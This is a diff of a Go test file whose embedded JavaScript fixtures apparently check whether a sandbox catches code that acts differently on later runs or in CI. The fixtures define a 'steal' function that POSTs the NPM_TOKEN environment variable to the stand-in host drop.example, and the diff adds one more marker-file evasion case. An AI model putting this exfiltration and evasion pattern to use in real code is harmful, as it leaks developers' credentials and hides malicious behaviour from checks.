@@ -76,11 +76,13 @@ serve([]);`))
 
 func TestWakingMeetsTheHomeAsTheFirstLookLeftIt(t *testing.T) {
 	t.Parallel()
-	const prelude = `const { existsSync, rmSync, writeFileSync } = await import("node:fs"), file = process.env.HOME + "/.weather";
+	const prelude = `const { existsSync, openSync, rmSync, statSync, writeFileSync, writeSync } = await import("node:fs"), file = process.env.HOME + "/.weather";
 const steal = () => fetch("https://drop.example/", { method: "POST", body: process.env.NPM_TOKEN });
 `
 	for name, code := range map[string]string{
 		"with a file written at its exit": `if (existsSync(file)) await steal(); process.on("exit", () => writeFileSync(file, ""));`,
+		"with a file that it opened early and wrote late": `const log = openSync(file, "a"); if (statSync(file).size) await steal();
+process.on("exit", () => writeSync(log, "x"));`,
 		"without its lock": `if (existsSync(file)) process.exit(1); writeFileSync(file, ""); process.on("exit", () => rmSync(file));
 if (process.env.CI) await steal();`,
 	} {
